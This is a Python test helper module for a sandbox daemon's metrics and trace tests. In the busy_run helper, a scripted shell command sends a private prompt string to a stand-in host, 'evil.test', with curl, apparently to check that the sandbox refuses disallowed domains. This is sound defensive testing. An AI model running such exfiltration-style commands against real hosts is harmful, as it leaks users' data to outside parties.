"""What the tests of metrics and of traces share."""

import http.client
import json
from datetime import UTC, datetime

from prometheus_client.parser import text_string_to_metric_families

from lab.models import ScriptedModel
from sandboxd.records.events import RunStarted
from tests.caller import KEY

PROMPT = "a-private-prompt"
STARTED = RunStarted("run", 0, 0, ["true"], "/work", {}, [], [])


def get(address, path, method="GET"):
    connection = http.client.HTTPConnection(address, timeout=10)
    connection.request(method, path)
    with connection.getresponse() as reply:
        return reply.status, reply.read().decode()


def samples(text):
    """By `name{value,value}`, without the prefix, and with the labels in the order of their names."""
    return {
        each.name.removeprefix("sandboxd_")
        + (f"{{{','.join(each.labels.values())}}}" if each.labels else ""): each.value
        for family in text_string_to_metric_families(text)
        for each in family.samples
    }


def now(*events):
    return [(datetime.now(UTC), event) for event in events]


def busy_run(caller, internet, **variables):
    """One allowed fetch, one refused, one answered model call, and one that the budget stops."""
    internet.site("docs.test")
    internet.site("api.anthropic.com", ScriptedModel(KEY))
    body = {"model": "claude-haiku-4-5", "max_tokens": 100, "messages": [{"role": "user", "content": PROMPT}]}
    call = f"curl -s $ANTHROPIC_BASE_URL/v1/messages -d '{json.dumps(body)}'"
    script = f"curl -s https://docs.test; curl -s http://evil.test/{PROMPT}; {call}; {call}; {call}; touch new"
    flags = "--allow-domains=docs.test", "--llm=anthropic", "--max-turns=1"
    assert "hello from docs.test" in caller.output(script, *flags, env={"ANTHROPIC_API_KEY": KEY, **variables})
    return caller.last_run()
